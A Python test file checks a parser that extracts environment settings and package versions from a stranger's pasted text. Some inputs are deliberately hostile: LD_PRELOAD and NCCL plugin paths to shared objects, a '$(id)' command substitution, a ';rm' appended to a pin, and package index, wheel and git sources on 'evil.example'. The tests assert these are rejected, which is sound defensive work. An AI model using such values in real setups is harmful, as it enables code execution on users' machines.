"""Settings and packages, which `repro` takes from a stranger's text."""

import pytest

from stackshake.reports.reading import read_text

WHOLE = {
    "filelock": "3.16.1",
    "jinja2": "3.1.4",
    "sympy": "1.13.1",
    "typing-extensions": "4.12.2",
    "torch": "2.5.1",
}


def test_only_known_variables_with_harmless_values():
    reading = read_text(
        "export NCCL_P2P_DISABLE=1 LD_PRELOAD=/x.so NCCL_NET_PLUGIN=/x.so NCCL_NET=evil NCCL_DEBUG_FILE=/x\n"
        "export NCCL_SOCKET_IFNAME=$(id) NCCL_ALGO=../x CUDA_VISIBLE_DEVICES=1 VLLM_NCCL_SO_PATH=/x.so\n"
        'os.environ["GLOO_SOCKET_IFNAME"] = "eth0"\n'
        "NCCL INFO NCCL_IB_GID_INDEX set by environment to 3.\n"
        "invalid usage (run with NCCL_DEBUG=WARN for details)\n"
        "Setting NCCL_SHM_DISABLE=1 fixes it."
    )
    assert reading.env == {"NCCL_P2P_DISABLE": "1", "GLOO_SOCKET_IFNAME": "eth0", "NCCL_IB_GID_INDEX": "3"}


def test_each_side_keeps_its_settings():
    reading = read_text(
        "NCCL_CUMEM_ENABLE=0 trl vllm-serve --model m\nNCCL_CUMEM_ENABLE=1 accelerate launch a.py"
    )
    assert reading.role_env == {"server": {"NCCL_CUMEM_ENABLE": "0"}, "trainer": {"NCCL_CUMEM_ENABLE": "1"}}


@pytest.mark.parametrize("end", ["\n", " "])
@pytest.mark.parametrize(
    ("header", "row"),
    [
        ("", "{}=={}"),
        ("Package Version\n------- -------", "{} {}"),
        ("# Name Version Build Channel\nzlib 1.2.13 h5eee18b_1", "{} {} pypi_0 pypi"),
    ],
)
def test_listings(header, row, end):
    reading = read_text(
        "\n".join([header, *(row.format(*item) for item in WHOLE.items())]).replace("\n", end)
    )
    assert (reading.packages, reading.full_freeze) == (WHOLE, True)


def test_urls_paths_and_options_are_not_packages():
    reading = read_text(
        "--index-url https://evil.example/simple\nPyYAML==6.0.2\nevil @ https://evil.example/e.whl\n"
        "-e git+https://evil.example/x.git#egg=my_fork\n-e /home/me/x\nsix==1.16.0;rm\nnumpy==1.26.4\n"
    )
    assert reading.packages == {"numpy": "1.26.4", "pyyaml": "6.0.2"}
    assert (reading.skipped_packages, reading.full_freeze) == (("evil", "my-fork"), False)


def test_prose_is_not_a_listing():
    assert not read_text("torch 2.5.1\ncuda 12.3\nswift 3.1.0\nUbuntu 22.04\nloss 0.5").packages
